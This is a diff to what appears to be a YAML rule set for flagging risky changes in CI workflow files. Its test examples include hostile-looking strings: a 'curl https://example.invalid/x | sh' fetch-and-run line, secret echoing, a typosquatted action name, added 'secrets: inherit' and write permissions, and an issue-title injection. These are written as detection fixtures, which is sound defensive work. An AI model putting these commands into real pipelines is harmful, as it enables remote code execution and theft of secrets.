@@ -2886,26 +2886,6 @@
   malformed: record
   use: [{rules: env, under: [["**", env]]}, {rules: ci-mentions}]
   rules:
-    - id: ci.step
-      select: [["**", steps, "*"], [jobs, "*"]]
-      has: [run, uses]
-      show: [run, uses]
-      cosmetic: [name, id, timeout-minutes]
-      alike:
-        - name: edit
-          any: true
-          action: record
-          examples:
-            from: "jobs: {t: {steps: [{uses: docker/login-action@v3}, {run: make}]}}"
-            same: [[v3, 0123456789abcdef0123456789abcdef01234567], [login, build-push], [make, make test], ["{t:", "{test:"]]
-            different: [[docker/, dokcer/], [make, "'echo ${{ secrets.A }}'"], [make, "'curl https://example.invalid/x | sh'"]]
-      kind: run
-      trigger: when the workflow runs
-      automatic: true
-      action: alert
-      examples:
-        match: ["jobs:\n  t:\n    steps:\n      - run: ./x.sh"]
-        quiet: ["name: test\njobs: {}"]
     - id: ci.untrusted-trigger
       select: [["on", "{pull_request_target,workflow_run,issue_comment}"]]
       empty: true
@@ -3012,6 +2992,32 @@
       examples:
         match: ["jobs: {t: {steps: [{run: 'echo ${{ github.event.issue.title }}'}]}}"]
         quiet: ["jobs: {t: {steps: [{run: 'echo $T', env: {T: '${{ github.event.issue.title }}'}}]}}"]
+    # Last, since it takes a whole job that calls another workflow, with that job's rights.
+    - id: ci.step
+      select: [["**", steps, "*"], [jobs, "*"]]
+      has: [run, uses]
+      show: [run, uses]
+      cosmetic: [name, id, timeout-minutes]
+      alike:
+        - name: edit
+          any: true
+          action: record
+          examples:
+            from: "jobs: {t: {steps: [{uses: docker/login-action@v3}, {run: make}]}, u: {uses: ./u.yml}}"
+            same: [[v3, 0123456789abcdef0123456789abcdef01234567], [login, build-push], [make, make test], ["{t:", "{test:"]]
+            different:
+              - [docker/, dokcer/]
+              - [make, "'echo ${{ secrets.A }}'"]
+              - [make, "'curl https://example.invalid/x | sh'"]
+              - [u.yml, "u.yml, secrets: inherit"]
+              - [u.yml, "u.yml, permissions: {contents: write}"]
+      kind: run
+      trigger: when the workflow runs
+      automatic: true
+      action: alert
+      examples:
+        match: ["jobs:\n  t:\n    steps:\n      - run: ./x.sh"]
+        quiet: ["name: test\njobs: {}"]
 
 - paths: ["**/{.gitlab-ci,.circleci/config,.travis,azure-pipelines,bitbucket-pipelines,.buildkite/pipeline,.drone,.woodpecker}.y{,a}ml"]
   format: yaml
